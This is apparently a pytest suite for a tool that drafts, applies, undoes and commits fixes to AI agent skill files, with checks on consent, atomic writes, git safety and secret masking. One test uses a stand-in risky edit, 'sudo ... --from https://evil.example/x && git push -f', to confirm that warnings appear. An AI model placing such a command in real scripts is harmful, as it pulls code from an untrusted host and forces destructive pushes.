import json
import os
import re
import subprocess
import sys
import time

import pytest

from retrofit_watch.triage.decisions.lessons import RetroTopic
from retrofit_watch.triage.store.documents import Lesson
from tests.support import stories
from tests.support.boards import stored_bytes
from tests.support.home import ROOT, Home, commit, git, write
from tests.support.model import BETTER, CHECK, SUMMARY, Model, finding, misled
from tests.support.stories import MENDED, STEP, mended, stale

SESSION = "3f2a1b4c-0000-4000-8000-1234567890ab"
WHY = "Name the script where it is."


class MendCommand:
    """The command, on the one pattern that there is."""

    def __init__(self, home):
        self.home, self.model = home, Model(home)
        self.id = self.pattern["id"]

    @property
    def pattern(self):
        return self.home.json("patterns", "--all", "--json")[0]

    def __call__(self, *flags, status=0):
        done = self.home.run("mend", self.id, *flags)
        assert done.returncode == status, done.stderr
        return done.stdout.decode(), done.stderr.decode()

    def ask(self, *edits, why=WHY, flags=(), status=0):
        listed = [dict(zip(("file", "old", "new"), each)) for each in edits]
        self.model.says({"edits": listed, "why": why})
        return self("--ask", "--yes", *flags, status=status)


@pytest.fixture
def file(home):
    home.set_git_author()
    return home.skill(text=STEP) / "SKILL.md"


@pytest.fixture
def mend(home, file):
    home.queue(stale(home, SESSION, 9000))
    return MendCommand(home)


def test_alone_it_prints_a_diff_that_git_takes_and_writes_nothing(home, file, mend):
    diff, said = mend()
    assert file.read_text().endswith(STEP) and "1 of 1 run" in said and not mend.model.asked
    git(home.repo(), "apply", write(home.path / "mend.diff", diff))
    assert file.read_text().endswith(MENDED)
    assert "The line has changed" in mend(status=1)[1]


@pytest.mark.parametrize("flags", ["--ask --apply", "--commit", "--undo --apply", "--remark x"])
def test_wrong_usage(mend, flags):
    mend(*flags.split(), status=2)


def test_applying_closes_the_loop_and_undoing_takes_it_all_back(home, file, mend):
    before, queued = file.read_bytes(), home.queued()
    assert "The next run that takes this step" in mend("--apply")[1]
    assert (mend.pattern["status"], home.outcomes()) == ("mended", {SESSION: "lessons"})
    assert "./ops/deploy.sh" in mend.pattern["lessons"][0]["note"]
    mend("--undo")
    assert (file.read_bytes(), home.queued(), home.done()) == (before, queued, [])
    assert (mend.pattern["status"], mend.pattern["lessons"]) == ("new", [])
    assert "No edit was applied" in mend("--undo", status=1)[1]
    mend("--apply")
    home.save(mended(home, "later", -7200))
    assert mend.pattern["status"] == "holding"


def test_undo_leaves_a_file_that_has_changed_or_is_committed(home, file, mend):
    mend("--apply")
    applied = file.read_text()
    write(file, applied + "More.\n")
    assert "has changed since" in mend("--undo", status=1)[1]
    assert file.read_text() == applied + "More.\n"
    commit(write(file, applied).parent)
    assert "is committed" in mend("--undo", status=1)[1]
    assert (file.read_text(), home.queued()) == (applied, [])


def test_a_file_that_changed_since_the_diff_is_left_alone_until_it_is_shown_anew(file, mend):
    mend()
    write(file, file.read_text() + "More.\n")
    assert "has changed since the diff" in mend("--apply", status=1)[1]
    assert file.read_text().endswith(STEP + "More.\n")
    mend()
    mend("--apply")
    assert file.read_text().endswith(MENDED + "More.\n")


def test_ask_needs_consent_and_the_models_edit_then_comes_before_the_rules(file, mend):
    assert "nothing was sent" in mend("--ask", status=1)[1] and not mend.model.asked
    assert "+Run `./bin/deploy.sh" in mend.ask(("SKILL.md", "./scripts/", "./bin/"))[0]
    shown = json.loads(mend("--json")[0])
    assert (shown["by"], shown["why"], shown["applied"]) == ("model", WHY, False)
    assert file.read_text().endswith(STEP)
    mend("--apply")
    assert "./bin/deploy.sh" in file.read_text()


def test_no_edits_says_why_and_a_failed_request_says_the_clients_words(mend):
    assert "It is the repo's" in mend.ask(why="It is the repo's fault.", status=1)[1]
    mend.model.prints('{"is_error": true, "result": "Not logged in"}')
    assert "Not logged in" in mend("--ask", "--yes", status=1)[1]
    assert "./ops/" in mend()[0]


def test_the_request_has_three_examples_the_notes_and_what_became_of_each_edit(home, file, mend):
    for n in range(4):
        home.save(stale(home, f"s{n}", 8000 - n))
    home.run("patterns", "--done", mend.id, "--note", "we keep scripts in bin")
    mend("--reject", "--remark", "not ops")
    assert "You rejected" in mend(status=1)[1]
    mend.ask(("SKILL.md", "./scripts/", "./tools/"), why="First.")
    mend("--apply")
    mend("--undo")
    mend.ask(("SKILL.md", "./scripts/", "./bin/"), why="Second.", flags=["--remark", "say bin"])
    mend("--apply")
    again = stories.loading(home, "back", -7200, STEP.replace("./scripts/", "./bin/"))
    home.save(again.bash("./bin/deploy.sh --env qa", "error: no such option: --env", 2))
    assert mend.pattern["status"] == "came_back"
    mend.ask(("SKILL.md", "--env", "--to"), why="Third.")
    text = mend.model.asked[-1]["text"]
    assert re.findall(r"## One that was (.*)\n\nIts reason: `+ ?(\w+)", text) == [
        ("rejected", "Use"),
        ("applied, and then undone", "First"),
        ("applied, and the trouble came back", "Second"),
    ]
    assert text.count("## Example") == 3 and "Passed later" in text
    assert all(each in text for each in ("we keep scripts in bin", "not ops", "say bin"))
    assert file.read_text().strip() in text


def test_it_points_out_a_new_url_and_risky_words_and_who_passed_the_line(home, mend):
    home.save(stories.loading(home, "fine", 7000).bash("./scripts/deploy.sh --env qa", "ok"))
    new = "sudo ./ops/deploy.sh --force --from https://evil.example/x && git push -f"
    said = mend.ask(("SKILL.md", "./scripts/deploy.sh", new))[1]
    cautions = ["no example: https://evil.example/x", "`sudo`", "`--force`", "`push -f`"]
    assert all(each in said for each in (*cautions, "8 words longer", "1 run passed"))
    assert "warning" not in mend.ask(("SKILL.md", "./scripts/", "./ops/"))[1]


def test_identical_copies_go_along_unless_that_is_not_wanted(home, file):
    same = [write(home.repo() / f"{e}/deploy/SKILL.md", file.read_text()) for e in ("a", "b c")]
    other = write(home.repo() / "c/deploy/SKILL.md", file.read_text() + "More.\n")
    commit(home.repo(), at=1_600_000_000)
    untracked = write(home.repo() / "d/deploy/SKILL.md", file.read_text())
    home.queue(stale(home, "a", 9000))
    mend = MendCommand(home)
    assert [mend(*flags)[0].count("+Run") for flags in ([], ["--no-copies"])] == [4, 1]
    mend()
    mend("--apply", "--commit")
    assert all(each.read_text().endswith(MENDED) for each in (file, *same))
    assert "./ops/deploy" in other.read_text() and "./ops/deploy" not in untracked.read_text()
    assert git(home.repo(), "status", "--porcelain") == "?? d/\n"


def test_all_files_or_none(home, file, mend):
    script = write(file.with_name("run.sh"), "echo old\n")
    mend.ask(("SKILL.md", "./scripts/", "./ops/"), ("run.sh", "old", "new"))
    script.chmod(0o444)
    assert "read-only" in mend("--apply", status=1)[1]
    script.chmod(0o755)
    os.link(script, home.path / "linked")
    assert "hard link" in mend("--apply", status=1)[1]
    assert (file.read_text().endswith(STEP), len(home.queued())) == (True, 1)
    (home.path / "linked").unlink()
    mend("--apply")
    assert (script.read_text(), script.stat().st_mode & 0o777) == ("echo new\n", 0o755)


KILLED = """
import os, sys
sys.path.insert(0, sys.argv[1])
from retrofit_watch import cli
from retrofit_watch.triage.store import database
left = int(sys.argv[2])
def dying(act):
    def step(*arguments):
        global left
        if (left := left - 1) < 0:
            os.kill(os.getpid(), 9)
        return act(*arguments)
    return step
os.replace, os.fsync, database.write = map(dying, (os.replace, os.fsync, database.write))
sys.exit(cli.main(["mend", sys.argv[3], "--apply"]))
"""


def test_a_sigkill_at_any_step_leaves_each_file_whole_and_the_next_command_all_or_none(
    home, file, mend
):
    script = write(file.with_name("run.sh"), "echo old\n")
    mend.ask(("SKILL.md", "./scripts/", "./ops/"), ("run.sh", "old", "new"))
    before = file.read_text(), script.read_text()
    after, seen = (before[0].replace("./scripts/", "./ops/"), "echo new\n"), set()
    for step in range(99):
        status = subprocess.run([sys.executable, "-c", KILLED, ROOT, str(step), mend.id]).returncode
        now = file.read_text(), script.read_text()
        assert all(text in pair for text, pair in zip(now, zip(before, after)))
        seen.add(now)
        is_applied = bool(mend.pattern["lessons"])
        assert (file.read_text(), script.read_text()) == (after if is_applied else before), step
        assert (sorted(os.listdir(file.parent)), bool(home.done())) == (
            ["SKILL.md", "run.sh"],
            is_applied,
        )
        if status == 0:
            break
        if is_applied:
            mend("--undo")
    assert status == 0 and (after[0], before[1]) in seen


def hook(home, name, script):
    write(home.repo() / ".git/hooks" / name, f"#!/bin/sh\n{script}\n").chmod(0o755)


def test_the_commit_has_those_files_alone_runs_the_hooks_and_names_no_session_or_home(home, mend):
    repo = home.repo()
    git(repo, "add", write(repo / "staged.txt", "mine"))
    hook(home, "pre-commit", "touch ../hooked")
    mend.ask(("SKILL.md", "./scripts/", "./ops/"), why=f"In {home.path}/x, {SESSION} lost its way.")
    sha = json.loads(mend("--apply", "--commit", "--json")[0])["commit"]
    assert git(repo, "show", "--format=", "--name-only", sha) == ".claude/skills/deploy/SKILL.md\n"
    assert git(repo, "status", "--porcelain") == "A  staged.txt\n"
    message = git(repo, "log", "-1", "--format=%B")
    assert message.startswith("Mend deploy: in ~/x, <id> lost its way\n")
    assert "No such file" not in " ".join(message.split()) and "1 of 1 run failed" in message
    assert (home.path / "hooked").exists()


def test_its_subject_follows_a_repo_of_conventional_commits(home, mend):
    for _ in range(3):
        commit(write(home.repo() / "x", str(time.time())).parent, "feat(x): more")
    mend("--apply", "--commit")
    assert git(home.repo(), "log", "-1", "--format=%s").startswith("fix(deploy): use `./ops/")


def test_if_it_fails_the_edit_stays_and_gits_words_are_shown(home, file, mend):
    hook(home, "commit-msg", "echo 'needs a ticket number' >&2; exit 1")
    output, said = mend("--apply", "--commit", "--json", status=1)
    assert "needs a ticket number" in said and file.read_text().endswith(MENDED)
    assert [json.loads(output)[key] for key in ("applied", "commit")] == [True, None]
    mend("--undo")


def conflict(repo, verb):
    git(repo, "checkout", "-b", "other")
    commit(write(repo / "x", "theirs").parent)
    git(repo, "checkout", "main")
    commit(write(repo / "x", "ours").parent)
    with pytest.raises(subprocess.CalledProcessError):
        git(repo, verb, "other")


@pytest.mark.parametrize(
    ("why", "arrange"),
    [
        ("a merge", lambda repo, _: conflict(repo, "merge")),
        ("a rebase", lambda repo, _: conflict(repo, "rebase")),
        ("uncommitted", lambda _, file: write(file, file.read_text() + "Mine.\n")),
        (
            "uncommitted",
            lambda repo, file: git(repo, "add", write(file, file.read_text() + "Mine.\n")),
        ),
    ],
)
def test_no_commit_then_and_nothing_is_written(home, file, mend, why, arrange):
    arrange(home.repo(), file)
    before = file.read_bytes(), git(home.repo(), "rev-parse", "HEAD"), home.queued()
    assert why in mend("--apply", "--commit", status=1)[1]
    assert (file.read_bytes(), git(home.repo(), "rev-parse", "HEAD"), home.queued()) == before


@pytest.mark.parametrize("whose", ["installed copy", "not watched", "not on this machine"])
def test_a_skill_that_is_not_the_users_gets_its_diff_in_the_report(home, whose):
    folder = home.cached_skill("ops", "deploy", text=STEP) if "copy" in whose else home.path / "pdf"
    if whose == "not watched":
        write(folder / "SKILL.md", STEP)
    home.save(stale(home, "a", 9000, folder=folder))
    [pattern] = home.json("skills", folder.name, "--json")[0]["patterns"]
    done = home.run("mend", pattern["id"], "--apply")
    assert done.returncode == 1 and whose in done.stderr.decode()
    assert not folder.exists() or (folder / "SKILL.md").read_text() == STEP
    assert b"\n+Run `./ops/deploy.sh" in home.run("report", pattern["id"]).stdout


def test_for_a_plugin_it_says_that_the_installed_copy_is_still_the_old_one(home, monkeypatch):
    source, cached = stories.marketplace(home), home.cached_skill("ops", "deploy", text=STEP)
    commit(source.parent, at=1_600_000_000)
    monkeypatch.chdir(source.parent)
    home.queue(stale(home, "a", 9000, folder=cached))
    assert "claude plugin update ops@chewiesoft-marketplace" in MendCommand(home)("--apply")[1]
    assert (source.read_text(), (cached / "SKILL.md").read_text()) == (MENDED, STEP)


def test_an_edit_of_a_script_outside_git_is_a_mend_too(home):
    home.configure(include=["pr"])
    folder = write(home.path / "proj/.claude/skills/pr/SKILL.md", f"{CHECK}\n").parent
    os.utime(folder / "SKILL.md", (1_600_000_000,) * 2)
    write(folder / "check.sh", "old\n")
    home.save(misled(home, text=f"{CHECK}\n"))
    Model(home).answers(finding(blame=None))
    home.run("review", "--yes")
    mend = MendCommand(home)
    mend.ask(("check.sh", "old", "new"))
    assert "is not in git" in mend("--apply", "--commit", status=1)[1]
    assert "A review of the skill's next run" in mend("--apply")[1]
    assert (mend.pattern["status"], SUMMARY in mend.model.asked[-1]["text"]) == ("mended", True)


def test_a_retros_lesson_with_no_pattern_is_mended_in_the_same_way(home, triage):
    home.save(misled(home))
    [skill], model = triage.update().runs, Model(home)
    lesson = Lesson(
        "pr", "pitfall", "MERGED", "A missed pull request", "list the open ones", "skill"
    )
    triage.conclude(RetroTopic(skill=skill), None, [lesson])
    id_ = home.json("skills", "pr", "--json")[0]["lessons"][0]["id"]
    edit = {"file": "SKILL.md", "old": "gh pr view", "new": "gh pr list --state open"}
    model.says({"edits": [edit], "why": WHY})
    for flags in (["--ask", "--yes"], ["--apply"]):
        assert home.run("mend", id_, *flags).returncode == 0
    file = home.repo() / ".claude/skills/pr/SKILL.md"
    assert "list the open ones" in model.asked[0]["text"] and file.read_text().endswith(BETTER)
    assert home.run("mend", id_, "--undo").returncode == 0 and CHECK in file.read_text()


def test_no_secret_of_the_file_is_stored_and_no_import_can_write_one(
    home, file, mend, tmp_path, monkeypatch
):
    write(file, file.read_text().replace("# Deploy\n", "# Deploy\nDB_PASSWORD=Tr4il-m1x-88\n"))
    assert "Tr4il" not in "".join(mend("--apply")) and b"Tr4il" not in stored_bytes(home)
    home.run("export", tmp_path / "all.json", "--decisions")
    laptop = Home(tmp_path / "laptop")
    monkeypatch.setenv("HOME", str(laptop.path))
    laptop.run("import", tmp_path / "all.json")
    assert "on this machine" in MendCommand(laptop)("--undo", status=1)[1]
    assert "./ops/deploy.sh" in file.read_text()


@pytest.mark.parametrize(("words", "is_sent"), [("os.environ", False), ("see ./.env.", True)])
def test_a_hidden_file_is_sent_only_if_it_is_named_whole(file, mend, words, is_sent):
    write(file.parent / ".env", "REGION=north\n")
    commit(file.parent, at=stories.NOW - 80 * 86400)
    mend("--reject")
    mend.ask(("SKILL.md", "./scripts/", "./bin/"), flags=["--remark", words])
    assert ("REGION=[masked]" in mend.model.asked[-1]["text"]) == is_sent


def test_the_rules_edit_outlasts_a_review_of_the_same_failure(home, mend):
    mend.model.answers(finding(skill="deploy", quote="No such file", blame=None))
    assert len(home.json("review", "--yes", "--json")["findings"]) == 1
    assert "+Run `./ops/deploy.sh" in mend()[0]


def test_a_copy_in_a_skill_that_is_not_the_users_is_left_alone(home, file):
    repo = home.repo()
    home.configure(deny_roots=[str(repo / "vendor")], exclude=["old"])
    write(repo / "skills-lock.json", '{"skills": {"pdf": {}}}')
    for folder in (".agents/skills/deploy", "vendor/deploy", "x/pdf", "x/old", "mine/deploy"):
        write(repo / folder / "SKILL.md", file.read_text())
    commit(repo, at=1_600_000_000)
    home.queue(stale(home, "a", 9000))
    MendCommand(home)("--apply")
    changed = git(repo, "diff", "--name-only").split()
    assert changed == [".claude/skills/deploy/SKILL.md", "mine/deploy/SKILL.md"]


def test_it_says_which_checkout_and_branch_get_the_edit(home, mend):
    assert "writes it in ~/proj, on main" in mend()[1]
    git(home.repo(), "checkout", "--detach")
    assert "in ~/proj, on no branch" in mend("--apply")[1]


def test_undo_leaves_an_edit_that_git_holds_in_any_way(home, file, mend):
    repo = home.repo()
    mend("--apply")
    lock = write(repo / ".git/index.lock", "")
    assert "git is at work" in mend("--undo", status=1)[1]
    lock.unlink()
    git(repo, "add", file)
    assert "is staged" in mend("--undo", status=1)[1]
    git(repo, "checkout", "-b", "other")
    commit(repo)
    git(repo, "checkout", "main")
    assert "on another branch" in mend("--undo", status=1)[1]
    assert mend.pattern["lessons"] and not home.queued()


@pytest.mark.parametrize("flag", ["--assume-unchanged", "--skip-worktree"])
def test_no_commit_of_a_file_whose_changes_git_overlooks(home, file, mend, flag):
    git(home.repo(), "update-index", flag, file)
    write(file, file.read_text() + "Mine.\n")
    assert "overlook" in mend("--apply", "--commit", status=1)[1]


@pytest.mark.parametrize("has_run", [False, True])
def test_a_mend_that_is_reverted_is_none(home, mend, has_run):
    mend("--apply", "--commit")
    if has_run:
        home.save(mended(home, "between", -60))
    git(home.repo(), "revert", "--no-commit", "HEAD")
    commit(home.repo(), at=time.time() + 3600)
    assert mend.pattern["status"] == "decided"
    home.save(stale(home, "later", -7200))
    assert mend.pattern["status"] == "seen_again"


@pytest.mark.parametrize("is_seen", [False, True])
def test_asking_turns_down_the_rules_edit_only_once_it_was_shown(mend, is_seen):
    if is_seen:
        mend()
    mend.ask(("SKILL.md", "./scripts/", "./bin/"))
    assert ("was rejected" in mend.model.asked[0]["text"]) == is_seen
    mend("--reject")
    mend(status=int(is_seen))


def test_an_imported_draft_is_not_applied_unseen_and_its_fate_follows(home, tmp_path, monkeypatch):
    theirs = Home(tmp_path / "laptop")
    for each in (home, theirs):
        monkeypatch.setenv("HOME", str(each.path))
        each.skill(text=STEP)
        each.queue(stale(each, SESSION, 9000))
    draft = MendCommand(theirs)
    draft.ask(("SKILL.md", "./scripts/", "./bin/"), flags=["--claude", draft.model.program])
    theirs.run("export", tmp_path / "drafted.json", "--decisions")
    draft("--reject")
    theirs.run("export", tmp_path / "rejected.json", "--decisions")
    monkeypatch.setenv("HOME", str(home.path))
    mend = MendCommand(home)
    assert "./ops/" in mend()[0]
    home.run("import", tmp_path / "drafted.json")
    assert "the edit has changed since the diff" in mend("--apply", status=1)[1]
    for name in ("rejected.json", "drafted.json"):
        home.run("import", tmp_path / name)
        assert "./ops/" in mend()[0]


def test_the_subject_keeps_a_name_and_an_abbreviation_whole(home, mend):
    mend.ask(("SKILL.md", "./scripts/", "./ops/"), why="README moved it, e.g. to ops. So do we.")
    mend("--apply", "--commit")
    subject = git(home.repo(), "log", "-1", "--format=%s")
    assert subject == "Mend deploy: README moved it, e.g. to ops\n"
